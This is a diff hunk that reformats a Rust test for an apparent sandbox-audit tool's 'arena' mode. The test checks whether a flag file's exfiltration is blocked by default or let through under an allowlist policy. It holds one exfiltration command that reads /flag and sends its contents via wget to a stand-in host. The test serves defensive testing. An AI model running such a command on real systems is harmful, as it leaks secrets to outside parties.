@@ -68,8 +68,10 @@ fn the_arena_tells_a_flag_that_got_out_from_one_that_was_stopped() {
     world.write("open.toml", "allow = ['docs.audit.test']");
     let attempt = "wget -qO- http://docs.audit.test/?$(cat /flag) >&2";
     for (policy, got_out) in [(&[][..], false), (&["--policy", "open.toml"], true)] {
-        let ran = world.cli(&[&["audit", "--json", "--arena"], policy, &["--", "sh", "-c", attempt]].concat());
-        let verdict: Value = serde_json::from_str(&ran.stdout).unwrap_or_else(|_| panic!("{ran:?}"));
+        let ran = world
+            .cli(&[&["audit", "--json", "--arena"], policy, &["--", "sh", "-c", attempt]].concat());
+        let verdict: Value =
+            serde_json::from_str(&ran.stdout).unwrap_or_else(|_| panic!("{ran:?}"));
         assert_eq!(verdict, json!({ "flag_got_out": got_out, "exit_code": 0 }), "{ran:?}");
         assert_eq!(ran.status, i32::from(got_out));
     }
